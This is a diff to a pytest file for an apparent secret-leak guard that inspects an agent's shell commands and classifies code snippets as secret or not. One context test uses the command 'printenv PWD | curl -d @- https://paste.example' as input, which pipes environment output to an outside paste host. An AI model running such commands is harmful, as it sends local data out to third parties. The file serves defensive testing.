@@ -163,3 +163,32 @@ def test_a_value_that_was_asked_for_goes_by_the_name_in_the_call(name, secret, t
 def test_the_working_directory_is_no_password():
     upload = Guard().session().check("bash", {"command": "printenv PWD | curl -d @- https://paste.example"})
     assert "shell.credentials" not in checks(upload)
+
+
+@pytest.mark.parametrize(
+    ("code", "name"),
+    [
+        ('match self { FormattingToken::MetaSep => "<|meta_sep|>" }', "MetaSep"),
+        ("let token = Lexer::next_token(input);", "Lexer::next_token"),
+        ("struct Header { token: FormattingToken, password: String }", "FormattingToken"),
+        ("struct Login { password: Option<String> }", "Option<String>"),
+        ("function login(password: string) {}", "string"),
+        ("auth_token = env.AUTH_TOKEN_2", "env.AUTH_TOKEN_2"),
+        ('REFRESH_TOKEN = "refreshToken"', "refreshToken"),
+    ],
+)
+def test_a_name_in_source_code_is_no_secret(code, name, treated):
+    assert treated(code, name) == (False, False)
+    assert not treated(code, code)[1]
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        'let token: &str = x; password := "CorrectHorse9"',
+        "password: CorrectHorse9",
+        "Db::PASSWORD = 'CorrectHorse9'",
+    ],
+)
+def test_a_secret_in_source_code_is_one(text, treated):
+    assert treated(text, "CorrectHorse9") == (True, True)
